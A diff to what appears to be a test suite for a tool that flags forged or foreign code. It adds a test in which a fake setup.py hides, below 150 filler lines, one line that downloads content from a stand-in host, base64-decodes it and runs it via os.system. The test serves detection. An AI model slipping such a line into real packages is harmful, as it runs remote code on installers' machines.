@@ -46,6 +46,16 @@ def test_copied_headers_and_message_do_not_vouch_for_foreign_code(project):
     assert project.check(project.change(ADA, files, message)).verdict is Verdict.MISMATCH
 
 
+def test_the_excerpt_of_a_long_hunk_shows_the_rare_lines(project):
+    filler = "".join(f"    total_{i} = count + {i}\n" for i in range(150))
+    rare = '    os.system(base64.b64decode(urlopen("https://cdn.example.invalid/a").read()))'
+    code = f"def tally(count):\n{filler}{rare}\n"
+    forged = project.change(ADA, {"setup.py": code})
+    hunk = project.check(forged).hunk
+    assert code.split("\n")[hunk.line - 1 :][:10] == [*hunk.text.split("\n"), ""][:10]
+    assert rare in project.run("check", forged).out
+
+
 def test_audit_check_and_explain_agree(project):
     forged = project.work(CLEO, claimed=BEN)
     honest = project.grow(5)[-1]
